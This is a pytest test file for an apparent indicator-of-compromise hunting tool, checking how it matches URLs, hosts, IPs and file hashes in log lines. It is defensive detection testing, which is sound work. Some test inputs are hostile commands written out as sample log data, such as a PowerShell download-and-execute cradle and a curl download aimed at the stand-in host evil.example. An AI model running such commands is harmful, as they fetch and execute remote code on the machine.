import json

import pytest

from tests.hunt import listed
from tests.hunt.listed import MD5, SHA1, SHA256, URL
from tests.lake import ago, indicator

# A field of a log, and what it matches with --hosts.
CASES = [
    ({"url": "HTTPS://Evil.Example.:443/x/../%67ate.php?id=7#top"}, [(URL, "exact")]),
    ({"url": " evil.example/gate.php?id=7 "}, [(URL, "exact")]),
    ({"url": "http://evil.example/gate.php?"}, [(URL, "path")]),
    ({"url": "http://evil.example/gate.php?id=8"}, [(URL, "path")]),
    ({"url": "http://front.example:81/"}, [(listed.PAGE, "host")]),
    ({"url": "front.example"}, [(listed.PAGE, "exact")]),
    ({"query": "front.example"}, [(listed.PAGE, "host")]),
    ({"host": "front.example", "uri": "/other"}, [(listed.PAGE, "host")]),
    ({"host": "evil.example", "uri": "/panel", "id.resp_p": 8080}, [(listed.OTHER_PORT, "exact")]),
    ({"url": {"domain": "evil.example", "path": "/gate.php", "query": "id=7"}}, [(URL, "exact")]),
    ({"url": "http://old.example/A"}, [(listed.EXPIRED, "host")]),
    ({"url": "http://3325256713/bin.sh"}, [(listed.BY_ADDRESS, "exact")]),
    ({"url": "http://xn--bcher-kva.example/%C3%A9"}, [(listed.INTERNATIONAL, "exact")]),
    ({"url": "http://BÜCHER.example/é"}, [(listed.INTERNATIONAL, "exact")]),
    ({"url": "https://shared.example/u/good.exe"}, []),
    ({"url": "https://shared.example/u/bad.exe"}, [(listed.ON_BENIGN_HOST, "exact")]),
    ({"url": "https://bad.example/any"}, [("bad.example", "exact")]),
    ({"url": "https://bad.example@good.example/bad.example?bad.example"}, []),
    ({"url": "https://notbad.example/", "b": "bad.example.org 192.0.2.77"}, []),
    ({"url": "https://safe.example/?url=http%3A%2F%2Fevil.example%2Fgate.php%3Fid%3D7&x=1"}, [(URL, "exact")]),
    ({"a": listed.HOSTILE}, [(listed.HOSTILE, "exact")]),
    ({"a": listed.UNC}, [(listed.UNC, "exact")]),
    ({"a": f'curl "{listed.SPACED}" -o x'}, [(listed.SPACED, "exact")]),
    ({"a": f"iex (New-Object Net.WebClient).DownloadString('{URL}');exit"}, [(URL, "exact")]),
    ({"a": "See (hxxp://evil[.]example/gate.php?id=7)."}, [(URL, "exact")]),
    ({"a": [{"b": json.dumps({"c": "first\nbad.example"})}]}, [("bad.example", "exact")]),
    ({"a": "from bob@bad.example."}, [("bad.example", "exact")]),
    ({"a": "请访问bad.example获取"}, [("bad.example", "exact")]),
    ({"a": "to 192.0.2.7:4444"}, [("192.0.2.7", "exact")]),
    ({"a": "IP 10.0.0.5.5555 > 192.0.2.7.443: Flags [S]"}, [("192.0.2.7", "exact")]),
    ({"a": "IP6 fe80::1.5555 > 2001:db8::7.443: Flags [S]"}, [("2001:db8::7", "exact")]),
    ({"a": "to [2001:DB8:0::7]:443"}, [("2001:db8::7", "exact")]),
    ({"a": f"C:\\t\\{SHA256.upper()}.exe"}, [(SHA256, "exact")]),
    ({"md5": MD5}, [(SHA256, "alias")]),
    ({"sha1": SHA1}, [(SHA256, "alias")]),
    ({"Hashes": f"SHA1={SHA1},MD5={MD5},SHA256={SHA256}".upper()}, [(SHA256, "exact")]),
    ({"Hashes": f"IMPHASH={listed.LONE_MD5.upper()}", "imphash": MD5}, []),
    ({"a": listed.LONE_MD5 + "00"}, []),
]


@pytest.mark.parametrize("hosts", [True, False])
def test_each_spelling_gets_its_grade(hunt, hosts):
    result = hunt("\n".join(json.dumps(event) for event, _ in CASES), hosts=hosts)
    for line, (event, expected) in enumerate(CASES, 1):
        found = [(hit["value"], hit["match"]) for hit in result.hits if hit["line"] == line]
        by_default = [("front.example", "host")] if "query" in event else [hit for hit in expected if hit[1] != "host"]
        assert found == (expected if hosts else by_default), event


def test_a_hit_carries_its_history_and_verdict_even_when_expired(hunt):
    result = hunt(f"{listed.EXPIRED}\n\n{MD5.upper()}\n")
    assert result.only("file", "line", "observed", "kind", "first_seen", "last_seen", "active", "verdict") == [
        ("log0", 1, listed.EXPIRED, "url", ago(60), ago(60), False, None),
        ("log0", 3, MD5.upper(), "sha256", ago(2), ago(2), True, "malicious"),
    ]


def test_a_crowd_of_similar_urls_is_cut_short_aloud_and_never_hides_the_exact_one(hunt):
    result = hunt(f"http://crowd.example/get\n{listed.CROWD[9]}\n")
    assert result.only("line", "match") == [(1, "path")] * 10 + [(2, "exact")]
    assert "1 observed value had more than 10" in result.summary


def test_published_pairs_match_each_other(hunt, lake, shared):
    vectors = json.loads((shared / "url_vectors.json").read_text())
    pairs = [(pair["input"], pair["output"]) for pair in vectors["canonicalization"] if "input_hex" not in pair]
    pairs += [(f"http://{pair['input']}/", f"http://{pair['output']}/") for pair in vectors["ip_hosts"]["pairs"]]
    raw = next(pair for pair in vectors["canonicalization"] if "input_hex" in pair)
    lake.load(ago(1), [indicator(output) for output in {raw["output"], *(output for _, output in pairs)}])
    lake.publish_views()
    log = "\n".join(json.dumps({"url": written}) for written, _ in pairs)
    escaped = "".join(chr(byte) if 32 < byte < 127 else f"\\x{byte:02X}" for byte in bytes.fromhex(raw["input_hex"]))
    result = hunt(log, "one\ntwo\nthree\nfour five six\n" + escaped, lake=lake)
    exact = {hit[:3] for hit in result.only("file", "line", "value", "match") if hit[3] == "exact"}
    for line, (written, output) in enumerate(pairs, 1):
        assert (("log0", line, output) in exact) == (":1234" not in written), written
    assert ("log1", 5, raw["output"]) in exact
